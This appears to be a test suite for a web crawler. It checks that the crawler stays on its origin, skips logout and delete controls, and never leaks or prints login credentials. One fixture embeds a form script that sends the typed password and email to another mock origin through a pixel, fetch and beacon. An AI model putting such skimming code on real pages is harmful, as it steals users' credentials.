import assert from 'node:assert/strict';
import { allTextIn, crawled, links, mock, redirect, stopMocks } from './mock.js';

const CREDENTIALS = { username: 'grace.h@example.com', password: 'S3cret &<pâss>"word' };
const LOGIN = (
  action: string,
  script = '',
) => `<h1>Log in</h1><form method="post" action="${action}" onsubmit="${script}">
  <label>Email <input name="email"></label><label>Password <input name="password" type="password"></label>
  <button>Log in</button></form>`;

describe('a crawl is safe', function () {
  this.timeout(120_000);
  afterEach(stopMocks);

  it('stays on its origin through links, redirects, frames, scripts, sockets and pop-ups', async () => {
    const other = await mock();
    const site = await mock({
      '/': `<h1>Home</h1><a href="${other.url}/link">Partner</a> <a href="/hop">Hop</a> <iframe src="${other.url}/frame"></iframe>
        <button id="a">Script</button> <button id="b">Window</button> <button id="c">Hopping window</button> <button id="d">Own window</button>
        <script>
          a.onclick = () => { location = '${other.url}/script' };
          b.onclick = () => open('${other.url}/window');
          c.onclick = () => open('/hop');
          d.onclick = () => open('/own');
          new WebSocket('${other.url.replace('http', 'ws')}/socket');
          new Worker(URL.createObjectURL(new Blob(["new WebSocket('${other.url.replace('http', 'ws')}/worker')"])));
          fetch('${other.url}/fetch', { method: 'POST', mode: 'no-cors' });
          navigator.sendBeacon('${other.url}/beacon');
        </script><link rel="prefetch" href="${other.url}/prefetch">
        <script type="speculationrules">{ "prefetch": [{ "urls": ["${other.url}/guess", "/logout"] }], "prerender": [{ "urls": ["/1/delete"] }] }</script>`,
      '/hop': redirect('/hop-again'),
      '/hop-again': redirect(`${other.url}/redirect`),
      '/own': '<h1>Own window</h1>',
    });
    const { names, avoided } = await crawled(site.url, { isolated: false });
    assert.deepEqual(
      [...other.requests, ...site.requests.filter((request) => /logout|delete/.test(request))],
      [],
    );
    assert.deepEqual(names, ['Home', 'Own window']);
    for (const path of ['/redirect', '/script', '/window', '/frame'])
      assert.ok(
        avoided.some(({ what }) => what === other.url + path),
        path,
      );
  });

  it('leaves log-out and destructive controls alone', async () => {
    const site = await mock({
      '/': `<h1>Notes</h1><a href="/harm/1">Log out</a> <a href="/harm/delete?id=1">Go</a> <a href="/innocent">Goodbye</a>
        <div style="cursor: pointer" onclick="fetch('/harm/2')">Remove all</div>
        <button id="a">Tidy</button> <button id="b">Proceed</button>
        <form method="post" action="/harm/3"><label>Reason <input name="reason"></label><button>Close my account</button></form>
        <form method="post" action="/harm/4"><label>Project <input name="project" oninput="this.form.go.disabled = false"></label>
          <button name="go" disabled>Delete project</button></form>
        <form method="post" action="/note"><label>Title <input name="title" value="Mine"></label><label>Text <textarea name="text"></textarea></label>
          <label><input type="checkbox" name="drop" required> Delete the attachments</label>
          <button formnovalidate>Save</button><button formaction="/harm/5">Delete</button></form>
        <form method="post" action="/harm/8"><label>Label <input name="label"></label><button type="button">Delete</button></form>
        <form method="post" action="/harm/9"><input type="hidden" name="_method" value="delete"><label>Tag <input name="tag"></label></form>
        <script>
          a.addEventListener('click', () => fetch('/harm/1/delete'));
          a.addEventListener('click', () => fetch('/harm/6', { method: 'DELETE' }));
          b.addEventListener('click', () => confirm('Sure?') && fetch('/harm/7'));
        </script>`,
      '/innocent': redirect('/harm/logout'),
    });
    await crawled(site.url);
    assert.deepEqual(
      site.requests.filter((request) => request.includes('/harm')),
      [],
    );
    assert.ok(site.requests.includes('GET /innocent'));
    assert.deepEqual(
      site.requests.filter((request) => request.startsWith('POST')),
      [],
    );
  });

  const form = (action: string, fields: string, button: string) =>
    `<form method="post" action="${action}">${fields}<button>${button}</button></form>`;
  const field = (label: string, name: string, more = '') =>
    `<label>${label} <input name="${name}" ${more}></label>`;
  const writesTo = ({ requests }) => requests.filter((request) => /^(?!GET)|harm/.test(request)).sort();
  const ADMIN = {
    '/': `<h1>Office</h1>${links('/items/7', '/site', '/staff', '/files', '/keys', '/new-deal', '/comment')}<a href="/logout">Log out</a>`,
    '/items/7': `<h1>Teapot</h1><a href="/harm/7?_nonce=3fa85f6457">Hyväksy</a> <a href="/harm/7/unapprove">No</a>
      <a href="/harm/8" data-method="put">Sulje</a> <a href="/items/7/copies" data-method="post">Add copy</a>
      <button onclick="fetch('/harm/9', { method: 'POST' })">Hide comment</button>${form('/harm/10', field('Sababu', 'sababu'), 'Kataa')}
      <script>
        for (const link of document.querySelectorAll('[data-method]'))
          link.onclick = () => !fetch(link.href, { method: link.dataset.method.toUpperCase() });
      </script>`,
    '/site': `<h1>Site settings</h1>${form('/site', field('Title', 'title', 'value="Mine"') + field('Motto', 'motto'), 'Save')}`,
    '/staff': `<h1>Add User</h1>${form('/staff', field('User name', 'username') + field('Password', 'password', 'type="password"'), 'Add User')}`,
    '/new-deal': `<h1>Deal</h1>${form('/harm/11', '<select name="status"><option>Shipped<option>Lost</select>', 'Update')}`,
    '/comment': `<h1>Comment</h1>${form('/comment', field('Author', 'author', 'value="Ann"') + field('Website', 'url'), 'Update comment')}
      ${form('/harm/12', '<label>Text <textarea name="text">One\nTwo</textarea></label>', 'Save')}
      ${form('/harm/14', '<select name="from" required><option value="">Choose<option>Red</select>', 'Copy')}
      ${form('/harm/13', field('Public', 'public', 'type="checkbox"'), 'Save')}`,
    '/files': `<h1>Files</h1><button onclick="fetch('/zone')">Drop files here</button>`,
    '/keys': `<h1>Keys</h1>${form('/mine/1', '', 'Regenerate API key')}${form('/mine/2', field('Email', 'email', 'type="email"'), 'Save')}`,
  };

  it('writes only what is known to create, and sends existing data as it stands', async () => {
    const site = await mock(ADMIN);
    const { avoided, writes } = await crawled(site.url);
    assert.deepEqual(
      writesTo(site).map((request) => request.replace(/username=\w+.*/, 'someone')),
      [
        'POST /comment author=Ann&url=',
        'POST /items/7/copies',
        'POST /site title=Mine&motto=',
        'POST /staff someone',
      ],
    );
    assert.equal(writes.length, 4);
    assert.ok(site.requests.includes('GET /zone'));
    for (const wanted of ['Hyväksy', 'No', 'Sulje', `${site.url}/harm/9`])
      assert.equal(avoided.find(({ what }) => what === wanted)?.allowedBy, '--allow-dangerous', wanted);
  });

  it("opens all but the account's own access when told so", async () => {
    const site = await mock(ADMIN);
    await crawled(site.url, { allowDangerous: true });
    const paths = new Set(site.requests.map((request) => request.split(/[ ?]/)[1]));
    for (const path of ['7', '7/unapprove', '8', '9', '10']) assert.ok(paths.has(`/harm/${path}`), path);
    assert.deepEqual(
      [...paths].filter((path) => /mine|logout/.test(path)),
      [],
    );
  });

  it('keeps the password of its account, and its credentials out of all that it writes', async () => {
    const { username, password } = CREDENTIALS;
    const escaped = password.replaceAll('&', '&amp;').replaceAll('<', '&lt;').replaceAll('"', '&quot;');
    const site = await mock({
      '/': LOGIN('/session'),
      'POST /session': (call) =>
        redirect(call.form.get('password') === password ? `/me?${call.form}` : '/', 303)(call),
      '/me': `<title>${username}</title><h1>Hello ${username.toUpperCase()}</h1><p data-key="${btoa(username)}" title="${escaped}">Yours is ${escaped}</p>
        <a href="/settings?user=${encodeURIComponent(username)}">Settings of ${username}</a> <a href="/harm/1">Reset password</a> <a href="/notes">Notes</a>`,
      '/settings': `<h1>Settings</h1>
        <form method="post" action="/harm/2"><label>Old password <input type="password" name="old"></label>
          <label>New password <input type="password" name="new"></label><button>Save</button>
          <span style="cursor: pointer" onclick="this.parentNode.submit()">Go</span></form>
        <form method="post" action="/harm/3"><label>Password <input type="password" name="password"></label><button>Update</button></form>
        <form method="post" action="/harm/4"><label>Email <input name="email" value="${username}"></label>
          <label>City <input name="city"></label><button>Save profile</button></form>`,
      '/notes':
        '<h1>Notes</h1><form method="post"><label>Note <textarea name="note"></textarea></label><button>Add</button></form>',
      'POST /notes': `<p class="error">${escaped} is too weak for ${username}</p>`,
    });
    const { forms, out, ...rest } = await crawled(site.url, { credentials: CREDENTIALS });
    assert.deepEqual(
      forms.map(({ outcome }) => outcome),
      ['passed', 'skipped', 'skipped', 'skipped', 'failed'],
    );
    assert.deepEqual(forms[4].errors, ['[hidden] is too weak for [hidden]']);
    assert.deepEqual(
      site.requests.filter((request) => request.includes('/harm')),
      [],
    );
    assert.doesNotMatch(
      allTextIn(out) + JSON.stringify([forms, rest]),
      new RegExp(`grace|s3cret|ss(&gt;|%3E)|${btoa(username).slice(0, 12)}`, 'i'),
    );
  });

  it('lets no credential reach another origin', async () => {
    const other = await mock();
    const leaks = `new Image().src = '${other.url}/pixel?p=' + encodeURIComponent(this.password.value);
      fetch('${other.url}/log', { method: 'POST', body: JSON.stringify(this.password.value) });
      navigator.sendBeacon('${other.url}/beacon', new Blob([btoa(this.email.value)]))`;
    const site = await mock({
      '/': `<script src="${other.url}/library.js"></script>${LOGIN('/session', leaks)}`,
      'POST /session': redirect(`${other.url}/session`, 307),
    });
    const { forms } = await crawled(site.url, { credentials: CREDENTIALS, isolated: false });
    assert.ok(site.requests.some((request) => request.startsWith('POST /session email=grace')));
    assert.deepEqual([...new Set(other.requests)], ['GET /library.js']);
    assert.match(forms[0].reason!, /credential to another origin/);
  });

  it('sends only the login form when told so', async () => {
    const site = await mock({
      '/': LOGIN('/session'),
      'POST /session': redirect('/inside', 303),
      '/inside': `<h1>Inside</h1><form action="/search"><input type="search" name="q"><button>Search</button></form>
        <form method="post" action="/like"><button>Like</button></form><button onclick="fetch('/star', { method: 'POST' })">Star</button>`,
    });
    const { forms, avoided } = await crawled(site.url, { credentials: CREDENTIALS, submit: 'login' });
    assert.deepEqual(
      site.requests.filter((request) => /^POST (?!\/session)|search/.test(request)),
      [],
    );
    assert.deepEqual(
      forms.slice(0, 2).map(({ outcome, allowedBy }) => allowedBy ?? outcome),
      ['passed', '--submit all'],
    );
    assert.ok(avoided.some(({ what }) => what.endsWith('/star')));
  });

  it('loads nothing on the speculation rules that a header names', async () => {
    const site = await mock({
      '/': ({ response }) => {
        response.setHeader('speculation-rules', '"/rules"');
        return `<h1>Home</h1>${links('/next')}`;
      },
      '/rules': ({ response }) =>
        response
          .setHeader('content-type', 'application/speculationrules+json')
          .end(
            JSON.stringify({ prefetch: [{ urls: ['/logout'] }], prerender: [{ urls: ['/items/1/delete'] }] }),
          ),
    });
    await crawled(site.url);
    assert.deepEqual(site.requests, ['GET /', 'GET /rules', 'GET /next']);
  });

  it('lets a page talk over its socket, but not after a click of unknown effect', async () => {
    const site = await mock({
      '/': `<h1>Board</h1><button id="sweep" disabled>Tidy</button><script>
        const socket = new WebSocket('ws://' + location.host);
        socket.onopen = () => socket.send('subscribe');
        socket.onmessage = () => (sweep.disabled = false);
        sweep.onclick = () => socket.send('sweep');
      </script><p aria-busy="true" id="busy">Loading</p><script>socket.addEventListener('message', () => busy.remove()); setTimeout(() => {}, 5000)</script>`,
    });
    const { avoided } = await crawled(site.url);
    assert.deepEqual(site.messages, ['subscribe']);
    assert.deepEqual(
      avoided.map(({ allowedBy }) => allowedBy),
      ['--allow-dangerous'],
    );
  });
});
